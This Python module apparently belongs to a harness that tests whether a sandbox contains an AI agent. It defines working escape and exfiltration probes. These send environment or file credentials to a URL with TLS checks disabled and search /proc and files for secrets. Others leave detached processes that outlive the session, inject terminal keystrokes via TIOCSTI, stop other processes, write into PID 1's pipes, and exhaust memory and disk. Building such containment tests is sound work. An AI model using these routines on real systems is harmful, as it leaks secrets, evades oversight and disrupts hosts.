"""The probes: plain, bounded attempts to connect, send, read, write and signal.

What a step needs of this file and the `probe_*` files is sent to the sandbox's own python3, as one
program. So they share their names, and use the standard library of Python 3.8 alone. Each check
starts that program twice, and `socket`, `ssl`, `json` or `contextlib` would double its cost. A
probe aims only where it is told to, and judges nothing: a witness does.

Probes of what the kernel lets a workload do. The rules of `probe.py` hold here too.

Probes that pass a small limit by a fixed amount. The rules of `probe.py` hold here too.

Probes for what a plain connection cannot do. The rules of `probe.py` hold here too.
"""

from __future__ import annotations

import _socket
import binascii
import ctypes
import fcntl
import os
import signal
import socket
import stat
import termios
import time
from itertools import islice
from typing import TYPE_CHECKING, Any

if TYPE_CHECKING:
    from collections.abc import Callable


TIMEOUT = 5
MAX_READ = 256 * 1024
MAX_FILES = 5000
MAX_PROCESSES = 500
LINGER_SECONDS = 60


_MAX_FDS = 256


FILLER = " "
"""A run of letters would be read by the scanner in every encoding."""

_CHUNK = 1024 * 1024


_BURST = 20
_ECHO_REQUEST = b"\x08" + bytes(7)


class Attempt:
    """It ends at the first refusal, which is no failure of the probe."""

    def __enter__(self) -> None:
        pass

    def __exit__(self, _: object, error: BaseException | None, __: object) -> bool:
        return isinstance(error, OSError)


class Connection(_socket.socket):
    def __enter__(self) -> Connection:
        self.settimeout(TIMEOUT)
        return self

    def __exit__(self, *_: object) -> None:
        self.close()


def converse(
    host: str, port: int, messages: list[str], server_name: str | None = None, hang_up: bool = False
) -> str:
    """Send each message once the last has been answered. Returns all the answers.

    With TLS, if there is a `server_name`.
    """
    heard = b""
    with Attempt():
        family, *_, address = _socket.getaddrinfo(host.encode(), port, 0, _socket.SOCK_STREAM)[0]
        with Connection(family) as connection:
            connection.setsockopt(_socket.IPPROTO_TCP, _socket.TCP_NODELAY, 1)
            connection.connect(address)
            write, receive = connection.send, connection.recv
            if server_name is not None:
                tls = _handshake(connection, server_name)
                write, receive = tls.write, tls.read
            for number, message in enumerate(messages):
                if number:
                    heard += receive(MAX_READ)
                unsent = message.encode("latin-1")
                while unsent:
                    unsent = unsent[write(unsent) :]
            if hang_up:
                connection.shutdown(_socket.SHUT_WR)
            while len(heard) < MAX_READ and (chunk := receive(MAX_READ)):
                heard += chunk
    return heard.decode("latin-1")


def _handshake(connection: Connection, server_name: str) -> Any:
    # Loading OpenSSL takes as long as starting Python, and most connections do without.
    import _ssl

    # An agent on its way out would not stop for a certificate.
    careless: Any = _ssl._SSLContext(_ssl.PROTOCOL_TLS_CLIENT)
    careless.check_hostname = False
    careless.verify_mode = _ssl.CERT_NONE
    tls = careless._wrap_socket(connection, False, server_name)
    tls.do_handshake()
    return tls


def request(url: str, headers: dict[str, str] | None = None, body: str | None = None) -> str:
    scheme, _, rest = url.partition("://")
    host, _, target = rest.partition("/")
    fields = {"Host": host, "Connection": "close", **(headers or {})}
    if body:
        fields["Content-Length"] = str(len(body))
    lines = [f"{'POST' if body else 'GET'} /{target} HTTP/1.1", *map(": ".join, fields.items())]
    message = "\r\n".join([*lines, "", body or ""])
    if scheme == "https":
        return converse(host, 443, [message], host)
    return converse(host, 80, [message])


def send(address: str, port: int, payload: str, datagram: bool = False) -> None:
    kind = _socket.SOCK_DGRAM if datagram else _socket.SOCK_STREAM
    family = _socket.AF_INET6 if ":" in address else _socket.AF_INET
    with Attempt(), Connection(family, kind) as connection:
        connection.connect((address, port))
        connection.send(payload.encode("latin-1"))
        connection.recv(1)


def look_up(name: str) -> None:
    with Attempt():
        _socket.getaddrinfo(name.encode(), 80, _socket.AF_INET)


def leak(url: str, channel: str, variable: str | None, path: str | None) -> None:
    """Send a credential that is found in the sandbox, as an agent would find it."""
    secret = os.environ[variable] if variable else read(str(path))
    if channel == "url":
        quoted = (
            chr(byte) if bytes([byte]).isalnum() or byte in b"-._~" else f"%{byte:02X}"
            for byte in secret.encode()
        )
        request(f"{url}?q={''.join(quoted)}")
    elif channel == "header":
        request(url, {"X-Note": binascii.b2a_base64(secret.encode(), newline=False).decode()})
    else:
        request(url, body=secret)


def read(path: str) -> str:
    with Attempt():
        if stat.S_ISREG(os.stat(path).st_mode):
            with open(path, "rb") as file:
                return file.read(MAX_READ).decode("latin-1")
    return ""


def read_processes(name: str) -> str:
    """This entry of each process's folder in /proc, or all that is in it."""
    paths = []
    for pid in filter(str.isdigit, os.listdir("/proc")):
        paths.append(entry := f"/proc/{pid}/{name}")
        with Attempt():
            paths += (f"{entry}/{each}" for each in os.listdir(entry))
    return "\n".join(map(read, paths[:MAX_PROCESSES]))


def search(folders: list[str], text: str) -> list[str]:
    """What the first files beneath each folder hold from `text` on."""
    found = []
    for folder in folders:
        paths = (os.path.join(top, name) for top, _, names in os.walk(folder) for name in names)
        for path in islice(paths, MAX_FILES):
            if not os.path.islink(path) and text in (content := read(path)):
                found.append(content[content.index(text) :][:4096])
    return found


def environment() -> str:
    return "\n".join(f"{name}={value}" for name, value in os.environ.items())


def identify(path: str) -> list[int] | None:
    """Which file a path leads to. It is not opened."""
    with Attempt():
        status = os.stat(path)
        return [status.st_dev, status.st_ino]
    return None


def append(path: str, text: str) -> None:
    with Attempt(), open(path, "a") as file:
        file.write(text)


def litter(marker: str, places: list[str], spared: list[str] | None = None) -> None:
    """Leave a mark in these places and on every mounted folder, but not beneath `spared`."""
    with open("/proc/self/mountinfo") as file:
        escaped = [line.split()[4].encode() for line in file]
    mounts = [os.fsdecode(each.decode("unicode_escape").encode("latin-1")) for each in escaped]
    kept_out = tuple(f"{each}/" for each in ("/proc", "/sys", *(spared or ())))
    for place in {*places, *(each for each in mounts if os.path.isdir(each))}:
        if not f"{place}/".startswith(kept_out) and os.path.exists(place):
            append(os.path.join(place, marker) if os.path.isdir(place) else place, marker)


def linger(marker: str, work: Callable[[], object] = int) -> None:
    """Leave a process of this name, in a session of its own. Returns once it has done `work`."""
    done, tell = os.pipe()
    if os.fork():
        os.close(tell)
        os.read(done, 1)
        os.close(done)
        return
    try:
        os.close(done)
        os.setsid()
        quiet = os.open(os.devnull, os.O_RDWR)
        for stream in range(3):
            os.dup2(quiet, stream)
        os.close(quiet)
        with open("/proc/self/comm", "w") as name:
            name.write(marker)
        work()
        os.close(tell)
        time.sleep(LINGER_SECONDS)
    finally:
        os._exit(0)


def say(text: str, times: int = 1) -> None:
    with Attempt():
        for _ in range(times):
            os.write(2, text.encode())


def stop(pid: int) -> None:
    if pid != os.getpid():
        with Attempt():
            os.kill(pid, signal.SIGSTOP)


def stop_named(argument: str) -> None:
    for pid in filter(str.isdigit, os.listdir("/proc")):
        if argument in read(f"/proc/{pid}/cmdline"):
            stop(int(pid))


def main(steps: list[list[Any]]) -> None:
    """Prints what they return as JSON, but for control characters, which stay as they are."""

    def spell(value: object) -> str:
        if isinstance(value, list):
            return f"[{','.join(map(spell, value))}]"
        if isinstance(value, str):
            return '"' + value.replace("\\", "\\\\").replace('"', '\\"') + '"'
        return "null" if value is None else str(value)

    results = [globals()[name](*arguments) for name, *arguments in steps]
    with open(1, "wb", closefd=False) as output:
        output.write(spell(results).encode(errors="surrogatepass"))
    os._exit(0)


def call(number: int, *arguments: int | str) -> int:
    """Make a system call, and keep whatever it gives."""
    values = (
        ctypes.c_long(each) if isinstance(each, int) else each.encode("latin-1")
        for each in (number, *arguments)
    )
    return int(ctypes.CDLL(None).syscall(*values))


def linger_after(marker: str, number: int, *arguments: int | str) -> None:
    """Stay in whatever a system call leads to, be it a new process."""
    caller, result = os.getpid(), call(number, *arguments)
    if result > 0:
        os.waitpid(result, 0)
        return
    linger(marker)
    if os.getpid() != caller:
        os._exit(0)


def hold_open(path: str) -> None:
    with Attempt():
        os.open(path, os.O_RDONLY)


def write_to_sockets(message: str) -> None:
    """To each that this process was left."""
    for fd in range(_MAX_FDS):
        with Attempt():
            if stat.S_ISSOCK(os.fstat(fd).st_mode):
                os.write(fd, message.encode())


def write_to_pipes(message: str) -> None:
    """To each that this process was left beside its streams, or can open as PID 1's."""
    taken = []
    for number in range(_MAX_FDS):
        with Attempt():
            taken.append(os.open(f"/proc/1/fd/{number}", os.O_WRONLY | os.O_NONBLOCK))
    for fd in {*range(3, _MAX_FDS), *taken}:
        with Attempt():
            if stat.S_ISFIFO(os.fstat(fd).st_mode):
                os.write(fd, message.encode("latin-1"))


def use_terminals(paths: list[str], text: str) -> None:
    """Write to these and to standard error, and type at them."""
    terminals = [2]
    for path in paths:
        with Attempt():
            terminals.append(os.open(path, os.O_RDWR | os.O_NOCTTY))
    for terminal in terminals:
        with Attempt():
            os.write(terminal, text.encode())
            for character in text.upper():
                fcntl.ioctl(terminal, termios.TIOCSTI, character.encode())


def hold_memory(marker: str, size: int) -> None:
    held: list[bytes] = []
    linger(marker, lambda: held.extend(b"m" * _CHUNK for _ in range(size // _CHUNK)))


def start_processes(marker: str, count: int) -> None:
    with Attempt():
        for _ in range(count):
            linger(marker)


def spin(marker: str) -> None:
    def burn() -> None:
        os.closerange(3, 64)  # noqa: TID251
        end = time.monotonic() + LINGER_SECONDS
        while time.monotonic() < end:
            pass

    linger(marker, burn)


def fill(path: str, size: int) -> None:
    with Attempt(), open(path, "wb", buffering=0) as file:
        for _ in range(size // _CHUNK):
            file.write(FILLER.encode() * _CHUNK)


def follow_redirect(url: str) -> None:
    for line in request(url).splitlines():
        if line.lower().startswith("location: "):
            request(line.split()[1])


def ping(address: str, payload: str) -> None:
    kind = _socket.AF_INET, _socket.SOCK_DGRAM, _socket.IPPROTO_ICMP
    with Attempt(), Connection(*kind) as pinger:
        pinger.connect((address, 0))
        pinger.send(_ECHO_REQUEST + payload.encode())
        pinger.recv(1)


def call_socket(folder: str, name: str, payload: str) -> None:
    """From its folder, since a socket's whole path may be too long."""
    with Attempt(), Connection(_socket.AF_UNIX) as connection:
        os.chdir(folder)
        connection.connect(name)
        connection.sendall(payload.encode())
        connection.recv(1)


def use_port(port: int) -> None:
    """Serve one connection and close it first, after which the kernel holds the port a minute."""
    with Attempt(), socket.create_server(("127.0.0.1", port)) as server:
        client = socket.create_connection(("127.0.0.1", port), TIMEOUT)
        server.accept()[0].close()
        client.recv(1)
        client.close()


def repeat_datagram(address: str, port: int, payload: str, times: int) -> None:
    """In bursts that the receiver has room for, each once the last has been answered."""
    for sent in range(0, times, _BURST):
        burst = range(min(_BURST, times - sent))
        with Attempt(), Connection(_socket.AF_INET, _socket.SOCK_DGRAM) as connection:
            connection.connect((address, port))
            for _ in burst:
                connection.send(payload.encode("latin-1"))
            for _ in burst:
                connection.recv(1)
